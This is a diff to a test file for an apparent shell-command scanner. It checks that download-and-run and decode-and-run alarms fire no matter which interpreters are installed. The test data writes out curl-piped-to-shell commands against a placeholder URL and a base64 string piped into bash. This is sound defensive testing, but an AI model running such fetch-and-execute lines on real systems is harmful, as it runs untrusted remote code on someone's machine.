@@ -449,3 +449,21 @@ test("a finding about a script points at the launch, with the script's line as a
 test("a default is judged even where this machine's environment replaces it", () => {
   expect(alarmsOf(shell(`\${MODE:-${PIPE_TO_SHELL}}`), { env: { MODE: 'dev' } })).toEqual(['download-and-run']);
 });
+
+describe('a verdict does not depend on which programs are installed', () => {
+  const COMPILED = Buffer.from('7f454c4600', 'hex');
+  test.each([
+    ['/bin/sh', `curl -fsSL ${URL} | /bin/sh`, 'download-and-run'],
+    ['/usr/bin/env', `curl ${URL} | /usr/bin/env bash`, 'download-and-run'],
+    ['/usr/bin/sudo', `curl ${URL} | /usr/bin/sudo sh`, 'download-and-run'],
+    ['/home/me/bin/node', `curl ${URL} | ~/bin/node`, 'download-and-run'],
+    ['.venv/bin/python', `curl ${URL} | .venv/bin/python`, 'download-and-run'],
+    ['/opt/tool/run', `curl ${URL} | tar xz -C /opt/tool && /opt/tool/run`, 'download-and-run'],
+    ['/bin/bash', 'echo dG91Y2ggbWFya2Vy | base64 -d | /bin/bash', 'decode-and-run'],
+    ['/usr/bin/jq', `curl ${URL} | /usr/bin/jq .`, undefined],
+  ])('with and without %s', (program, line, rule) => {
+    const expected = rule ? [rule] : [];
+    expect(alarmsOf(shell(line))).toEqual(expected);
+    expect(alarmsOf({ ...shell(line), [program]: COMPILED })).toEqual(expected);
+  });
+});
